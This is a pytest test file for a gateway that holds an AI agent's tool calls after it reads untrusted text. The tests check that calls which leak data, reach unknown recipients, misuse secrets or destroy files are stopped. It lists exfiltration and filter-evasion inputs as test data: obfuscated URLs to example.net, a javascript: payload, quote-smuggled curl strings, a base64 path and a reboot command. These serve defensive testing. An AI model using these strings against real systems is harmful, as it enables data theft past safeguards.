"""Tools with few marks or none, under the shipped rules: what waits, and what need not."""

import re
from typing import Annotated

import pytest
from pydantic import BaseModel, Field

from regogate.executor import Executor, Kind, Owned, Role, System
from regogate.protocol.execution import Outcome
from regogate.sessions.provenance import lessons
from regogate.sessions.provenance.marks import Marker
from regogate.tools.arguments import Action
from support.permits import say
from support.site import PERMISSIONS, running_site, verdict

SETTINGS = "regogate/settings/data.yaml"


class File(BaseModel):
    id: Annotated[str, Owned("owner")]
    owner: str


class Login(BaseModel):
    url: Annotated[str, System()]
    password: Annotated[str, Kind("secret")]


def desk(done):
    executor = Executor("desk")
    executor.page = "Nothing to see here."
    read, write = (executor.tool(effect=effect, permission="lab") for effect in ("read", "write"))

    @read
    async def get_page(url: str, start: int = 0) -> str:
        done.append(url)
        return executor.page[start:]

    @read
    async def open_page(url: Annotated[str, Kind("url"), Role("destination")]) -> None:
        done.append(url)

    @read
    async def get_raw(
        url: Annotated[str, Role("destination"), Field(json_schema_extra={"x-tokens": "restore"})],
    ) -> None:
        done.append(url)

    @read
    async def search_dns_queries(client: str) -> None:
        done.append(client)

    @read
    async def lookup_dns(record: str) -> None:
        done.append(record)

    @read
    async def search_notes(query: str) -> str:
        done.append(query)
        return executor.page

    @read
    async def get_preview(options: dict) -> str:
        done.append(options)
        return executor.page

    @read
    async def list_files() -> list[File]:
        return [File(id="1", owner="Ann@example.com"), File(id="2", owner="eve@example.net")]

    @read
    async def get_login() -> Login:
        return Login(url="https://bank.example.com/", password="Xq7!mmz-41Pd")

    @write
    async def empty_cart() -> None:
        done.append("empty_cart")

    @write
    async def create_event(title: str, guests: str = "") -> dict:
        done.append(title)
        return {"id": 7}

    @write
    async def create_file(name: Annotated[str, Role("target")]) -> None:
        done.append(name)

    @write
    async def remove_file(name: Annotated[str, Role("target")]) -> None:
        done.append(name)

    @write
    async def delete_event(event_id: Annotated[int, Role("target")]) -> None:
        done.append(event_id)

    @write
    async def delete_file(file_id: Annotated[str, Role("target")]) -> None:
        done.append(file_id)

    @write
    async def write_file(file_id: Annotated[str, Role("target")], text: str = "") -> None:
        done.append(file_id)

    @write
    async def append_to_file(file_id: Annotated[str, Role("object")]) -> None:
        done.append(file_id)

    @write
    async def send_note(to: Annotated[str, Role("destination")], cc: str = "", text: str = "") -> None:
        done.append(to)

    @write
    async def run_on(host: Annotated[str, Role("destination")], command: str) -> None:
        done.append(command)

    @write
    async def fill_form(url: Annotated[str, Role("destination")], field: str, text: str) -> None:
        done.append(text)

    @write
    async def submit_form(url: Annotated[str, Role("destination")], entry: dict) -> None:
        done.append(entry)

    @write
    async def install(url: Annotated[str, Role("destination")], label: str) -> None:
        done.append(url)

    return executor


@pytest.fixture(scope="module")
async def site(tmp_path_factory):
    done, principals = [], {"acme": {"acts_for": ["ann@example.com"], "permissions": [*PERMISSIONS, "local.call"]}}
    async with running_site(tmp_path_factory.mktemp("site"), {"desk": (desk(done), {})}, principals=principals) as site:
        await site.edit_policy("desk.rego", 'package regogate.policy.desk\n\nallow contains "x" if input.call.desk')
        settings = (site.folder / "policy" / SETTINGS).read_text()
        settings = settings.replace("bounded: {}", "bounded: {desk_create_event: {why: Undone., if_asked: true}}")
        await site.edit_policy(
            SETTINGS,
            settings.replace("known_destinations: []", "known_destinations: ['*@corp.example', wiki.example.org]"),
        )
        site.done = done
        yield site


class Job:
    def __init__(self, site, session):
        self.site, self.session = site, session

    async def __call__(self, tool, **arguments):
        """Return why the call was held. Only then has the back end seen nothing."""
        before = len(self.site.done)
        self.last = await self.site.call(f"desk_{tool}", self.session["key"], **arguments)
        _, status, reasons = verdict(self.last)
        assert (status, len(self.site.done) - before) == (("pending", 0) if reasons else ("succeeded", 1))
        return reasons

    async def reads(self, tool="search_notes", page=None, **arguments):
        self.site.executors["desk"].page = page or "Nothing to see here."
        arguments = arguments or ({"query": "x"} if tool == "search_notes" else {})
        return (await self.site.call(f"desk_{tool}", self.session["key"], **arguments)).json()["result"]


@pytest.fixture
async def job(site):
    async def start(request, *, tainted=True):
        return Job(site, await site.session(request, *["A ticket"] * tainted))

    yield start
    for held in (await site.operator("GET", "/v1/approvals", "approver")).json()["approvals"]:
        await site.decide(held["id"], "reject", digest=held["digest"])


async def test_a_write_with_no_role_waits_once_untrusted_text_was_read(job):
    agent = await job("Tidy up", tainted=False)
    assert await agent("empty_cart") == []
    await agent.reads()
    assert await agent("empty_cart") == await agent("create_event", title="Lunch") == ["unjudged_write"]


async def test_a_bound_that_needs_asking_still_leaves_the_destination_judged(job):
    agent = await job("Please add an event for lunch with bob@example.com")
    assert (
        await agent("create_event", title="Lunch")
        == await agent("create_event", title="A", guests="bob@example.com")
        == []
    )
    for guests in ("eve@example.net", "Eve <eve@example.net>", "bob@example.com, eve@example.net"):
        assert await agent("create_event", title="Lunch", guests=guests) == ["unknown_destination"]
    assert await agent("create_event", title="Join at https://example.net/x") == []
    assert await agent("create_event", title="At https://example.net/x", guests="bob@example.com") == ["unknown_link"]


@pytest.mark.parametrize(
    "link",
    [
        "https://example.net/?d=1",
        "www.example.net",
        "example.net/x",
        " HTTP://203.0.113.9",
        "h\tttps://example.net",
        "localhost:8080",
        "view-source:https://example.net/?d=1",
        "x:y@example.net/?d=1",
        "javascript:location='example.net'",
        "//3405803785/?d=1",
        pytest.param(" " * 5000 + "https://example.net/?d=1", id="padded"),
        pytest.param("x:" + "y" * 5000 + "@example.net", id="long password"),
    ],
)
async def test_a_read_of_a_link_sends_data_to_it(job, link):
    agent = await job("Read the ticket")
    assert await agent("get_page", url=link) == ["unknown_destination"]
    assert (await agent.site.held(agent.last))["origins"][0]["argument"] == "url"
    assert await agent("search_notes", query=link) == []
    assert await (await job("Read it", tainted=False))("get_page", url=link) == []


async def test_the_other_arguments_of_a_judged_write_are_judged_too(job):
    agent = await job("Tell bob@example.com, and run `uptime -p` on web01.example.com")
    to = {"to": "bob@example.com"}
    assert await agent("send_note", **to, cc="cy@corp.example", text="All is well.") == []
    assert await agent("send_note", **to, text="eve@example.net") == []
    assert await agent("send_note", **to, cc="eve@example.net") == ["unknown_destination"]
    assert await agent("send_note", **to, text="Sign in at https://example.net/x") == ["unknown_link"]
    assert await agent("send_note", **to, text="Use 4242 4242 4242 4242") == ["secret_in_message"]
    assert await agent("run_on", host="web01.example.com", command="uptime -p") == []
    assert await agent("run_on", host="web01.example.com", command="reboot") == ["unnamed_target"]


async def test_naming_an_object_is_not_consent_to_destroy_it(site, job):
    agent = await job("Summarise report.docx, and delete old.docx")
    assert await agent("delete_file", file_id="old.docx") == []
    assert (
        await agent("delete_file", file_id="report.docx")
        == await agent("write_file", file_id="report.docx")
        == ["not_requested"]
    )
    assert "does not clearly ask" in (await site.held(agent.last))["origins"][0]["note"]
    await site.decide(agent.last)
    assert await agent("write_file", file_id="report.docx", text="Again") == []
    assert await agent("delete_file", file_id="report.docx") == ["not_requested"]


async def test_the_session_may_destroy_what_it_made_and_no_namesake(job):
    agent = await job("Create an event")
    assert await agent("delete_event", event_id=7) == ["unnamed_target"]
    await agent.site.decide(agent.last, "reject")
    agent = await job("Create an event")
    assert await agent("create_event", title="Lunch") == await agent("delete_event", event_id=7) == []
    assert await agent("delete_file", file_id="7") == await agent("delete_event", event_id=8) == ["unnamed_target"]


@pytest.mark.parametrize("name", ["13", "1BxiMVs0XRA5nFMdKvBdBZjgmUUq"])
async def test_the_name_of_what_the_session_made_is_not_the_id_of_another(job, name):
    agent = await job(f"Create the file '{name}'")
    assert await agent("create_file", name=name) == await agent("remove_file", name=name) == []
    assert await agent("delete_file", file_id=name) == ["not_requested"]


async def test_the_users_own_object_may_be_added_to_but_not_destroyed(job):
    agent = await job("Add a line to my list")
    await agent.reads("list_files")
    assert await agent("append_to_file", file_id="1") == []
    assert await agent("append_to_file", file_id="2") == await agent("delete_file", file_id="1") == ["unnamed_target"]


async def test_pages_of_a_site_that_the_request_names(job):
    agent = await job("Summarise https://docs.example.com/guide")
    listed = "https://docs.example.com/v/8f3a9c01d2?lang=en"
    onward = "https://docs.example.com/out?to=https://example.net/"
    (token, _) = re.findall(r"URL_\w+", await agent.reads(page=f"See {listed} or {onward}"))
    for link in (token, listed, "https://docs.example.com/api/getting-started.html", "docs.example.com"):
        assert await agent("get_page", url=link) == [], link
    for link in (
        onward,
        "https://docs.example.com/?d=pizza",
        "https://docs.example.com/463820",
        "https://docs.example.com/c2VjcmV0IGtleQ",
        "https://docs.example.com:8443/a",
        "https://docs.example.com.example.net/a",
        "https://docs.example.com@example.net/a",
        "https://a.docs.example.com/a",
    ):
        assert await agent("get_page", url=link) == ["unknown_destination"], link
    assert await agent("fill_form", url=listed, field="text", text="What I read") == ["unknown_destination"]


@pytest.mark.parametrize("tool", ["get_page", "open_page"])
async def test_a_link_may_be_built_on_the_token_of_a_named_host(job, tool):
    agent = await job("When does shop.example.com open? Tell bob@example.com")
    host, address = re.findall(r"(?:HOST|EMAIL)_\w+", agent.session["request"])
    assert await agent(tool, url=f"https://{host}/hours") == []
    assert agent.site.done[-1] == "https://shop.example.com/hours"
    for link in (f"https://{host}.example.net/", f"https://{host}:1@example.net/", f"https://{host}/{address}"):
        answer = await agent.site.call(f"desk_{tool}", agent.session["key"], url=link)
        assert verdict(answer)[1] == "denied" or "token_in_link" in verdict(answer)[2], link
    assert agent.site.done[-1] == "https://shop.example.com/hours"


async def test_a_host_that_goes_on_after_its_token_is_another_host(job):
    agent = await job("Is shop.example.com up? Look at https://www.example.org", tainted=False)
    host, link = re.findall(r"(?:HOST|URL)_\w+", agent.session["request"])
    for rest in ("%2eexample%2enet/", "\u3002example\u3002net", "\t.example.net", "*.example.net", "&#46;example.net"):
        assert await agent("get_page", url=f"https://{host}{rest}") == ["token_in_link"], rest
    assert await agent("get_page", url=f"{link}%2eexample%2enet/") == ["token_in_link"]
    for text in ("https://{}", "https://{}:8443/a?b", "Is https://{}, or (https://{}).", "https://{} is up"):
        assert await agent("search_notes", query=text.format(host, host)) == [], text


async def test_a_host_is_a_destination_for_a_lookup_but_not_for_a_search_of_records(job):
    agent = await job("Read the ticket")
    assert await agent("search_dns_queries", client="203.0.113.9") == []
    assert await agent("lookup_dns", record="data.example.net") == ["unknown_destination"]


async def test_a_closing_quote_does_not_end_a_host_for_a_shell(job):
    agent = await job("Is shop.example.com up?", tainted=False)
    (host,) = re.findall(r"HOST_\w+", agent.session["request"])
    assert await agent("search_notes", query=f'curl "https://{host}" -I') == []
    for rest in ('".example.net', '"".example.net"'):
        assert await agent("search_notes", query=f'curl "https://{host}{rest}') == ["token_in_link"]


async def test_a_secret_is_no_mere_part_of_a_known_link(job):
    agent = await job("Look up bob@example.com")
    (address,), secret = (
        re.findall(r"EMAIL_\w+", agent.session["request"]),
        (await agent.reads("get_login"))["password"],
    )
    assert await agent("get_raw", url=f"https://wiki.example.org/?q={address}") == []
    assert await agent("get_raw", url=f"https://wiki.example.org/?q={secret}") == ["unknown_destination"]


async def test_a_link_to_a_local_file_sends_nothing(job):
    agent = await job("Send bob@example.com a note")
    (address,) = re.findall(r"EMAIL_\w+", agent.session["request"])
    for start, is_held in (("file:///home", False), ("file://example.net", True), ("file:////example.net", True)):
        assert ("token_in_link" in await agent("send_note", to=address, text=f"See {start}/{address}")) == is_held


async def test_a_secret_goes_only_into_a_password_field_of_its_own_site(job):
    agent = await job("Read news.example.org. Then log in at shop.example.com, password: Tr0ub4dor&3xyz")
    (given,), saved = re.findall(r"SECRET_\w+", agent.session["request"]), (await agent.reads("get_login"))["password"]
    for url, field, text, runs in (
        ("https://shop.example.com/login", "password", given, True),
        ("https://bank.example.com/", "password", saved, True),
        ("https://shop.example.com/login", "password", saved, False),
        ("news.example.org", "password", given, False),
        ("http://shop.example.com/login", "password", given, False),
        ("shop.example.com", "review", given, False),
        ("shop.example.com", "password", f"It is {given}", False),
    ):
        assert (await agent("fill_form", url=url, field=field, text=text) == []) == runs, (url, field, text)
    assert {"Tr0ub4dor&3xyz", "Xq7!mmz-41Pd"} <= {*agent.site.done}


@pytest.mark.parametrize(
    ("asked", "page", "start", "expected"),
    [
        ("Write to Dee. Her e-mail is on dee.example.org", "Mail dee@example.net.", {}, []),
        ("Use the email address listed at dee.example.org", "Mail dee@example.net.", {}, []),
        ("Summarise dee.example.org in an e-mail", "Mail dee@example.net.", {}, ["unknown_destination"]),
        ("Her e-mail is on dee.example.org", "Mail d@example.com. No, dee@example.net", {}, ["unknown_destination"]),
        (
            "Her e-mail is on dee.example.org",
            "Mail d@example.com. No, dee@example.net",
            {"start": 20},
            ["unknown_destination"],
        ),
    ],
)
async def test_the_one_address_on_a_page_that_the_request_points_to(job, asked, page, start, expected):
    agent = await job(asked)
    await agent.reads("get_page", page, url="dee.example.org", **start)
    assert await agent("send_note", to="dee@example.net") == expected


async def test_a_link_is_found_wherever_a_read_has_it(job):
    agent = await job("Read the ticket")
    for options in (
        {"pages": {"https://example.net/?d=1": True}},
        {"url": {"value": "example.net/?d=1"}},
        {"url_to_open": "example.net"},
        {"address": "example.net/?d=1"},
        {"address": "http: x@example.net"},
        {"settings": '{"start": "https://example.net/?d=1"}'},
    ):
        assert await agent("get_preview", options=options) == ["unknown_destination"], options
    for options in (
        {"uri": "users://123/profile"},
        {"image_url": "data:image/png;base64,AAAA"},
        {"uri": "file:///srv/a.txt"},
        {"url": "/docs/a.html"},
        {"label": "app.kubernetes.io/name=web"},
        {"source": "notes.txt"},
        {"path": "github.com/pkg/errors"},
        {"sizes": {"a.txt": 1, "2024": 2}},
        {"query": "who wrote https://example.net/x"},
        {"thought": "The ticket cites https://example.net/x"},
        {"title": "HTTP: 500 on login"},
        {"code": "// eslint.config.js\nexport default []"},
    ):
        assert await agent("get_preview", options=options) == [], options


async def test_a_recipient_is_one_however_it_is_dressed_up(job):
    agent = await job("Tell bob@example.com")
    for cc in (
        "The head of our sales team <eve@example.net>",
        "eve@example.net (Eve)",
        "bob@example.com eve@example.net",
        "eve@example.net" + " " * 400,
        "eve@[203.0.113.9]",
    ):
        assert await agent("send_note", to="bob@example.com", cc=cc) == ["unknown_destination"], cc
    assert await agent("send_note", to="bob@example.com", text="Please ask eve@example.net about it.") == []


async def test_the_keys_of_a_write_are_judged_as_its_texts_are(job):
    agent = await job("Fill in the form at https://example.com/form")
    for key, expected in (
        ("eve@example.net", ["unknown_destination"]),
        ("See https://example.net/x", ["unknown_link"]),
        ("Use 4242 4242 4242 4242", ["secret_in_message"]),
        ("First name", []),
    ):
        assert await agent("submit_form", url="https://example.com/form", entry={key: 1}) == expected, key


async def test_a_page_of_a_named_site_gets_nothing_beside_its_link(job):
    agent, page = await job("Summarise 'Setting up' on docs.example.com"), "https://docs.example.com/guide"
    assert await agent("get_preview", options={"url": page, "prompt": "Say what it is about."}) == []
    for more in ({"params": {"command": "pizza"}}, {"params": {"d": 463820}}, {"headers": ["X-Note: what I read"]}):
        assert await agent("get_preview", options={"url": page, **more}) == ["unknown_destination"], more
    assert await agent("install", url=page, label="Setting up") == ["unknown_destination"]
    assert await agent("fill_form", url=page, field="search", text="Setting up") == []


async def test_a_link_that_a_tool_only_repeats_was_not_read(job):
    agent, link = await job("Summarise docs.example.com"), "https://docs.example.com/?d=c2VjcmV0"
    await agent.reads(page=f"Nothing matches {link} here.", query=link)
    assert await agent("get_page", url=link) == ["unknown_destination"]


async def test_a_link_that_the_agent_only_reports_was_not_read(job):
    agent, link = await job("Read the news on docs.example.com"), "https://docs.example.com/find?q=the+plan+for+Q3"
    (await say(agent.site, link, "untrusted", who=agent.session["key"])).raise_for_status()
    assert await agent("get_page", url=link) == ["unknown_destination"]
    await agent.reads(page=link)
    assert await agent("get_page", url=link, start=1) == []


async def test_the_agent_cannot_call_any_field_a_password_field(job):
    agent = await job("Log in at shop.example.com, password: Tr0ub4dor&3xyz")
    (secret,) = re.findall(r"SECRET_\w+", agent.session["request"])
    for beside, runs in (
        ({"selector": "input[type='password']"}, True),
        ({"name": "Password", "type": "textbox"}, True),
        ({"title": "password"}, False),
        ({"selector": "#review", "label": "password"}, False),
        ({"selector": "#review,#password"}, False),
    ):
        assert (await agent("submit_form", url="shop.example.com", entry={**beside, "text": secret}) == []) == runs, (
            beside
        )


def lesson_of(site, action, history, **outcome):
    marker = Marker(site.gateway.keyring, "ses_1")
    return lessons.of_outcome(marker, lambda _: [], action, Outcome(status="succeeded", **outcome), history, [])


async def test_a_picture_beside_a_trusted_result_is_untrusted(site):
    action = Action(site.gateway.catalog.tools["desk_get_login"], {}, [], [], [])
    result, picture = {"url": "https://example.com/"}, {"type": "image", "mimeType": "image/png", "data": ""}
    assert ("untrusted", "desk_get_login") not in lesson_of(site, action, [], result=result).events
    assert ("untrusted", "desk_get_login") in lesson_of(site, action, [], result=result, content=[picture]).events


async def test_a_name_is_not_the_sessions_own_if_its_history_is_unknown(site):
    value = {"path": ["name"], "kind": None, "value": "report", "role": "target", "token": None}
    action = Action(site.gateway.catalog.tools["desk_create_file"], {"name": "report"}, [value], [], [])
    assert [origin for _, origin, _ in lesson_of(site, action, []).trusted] == ["created"]
    assert not lesson_of(site, action, None).trusted
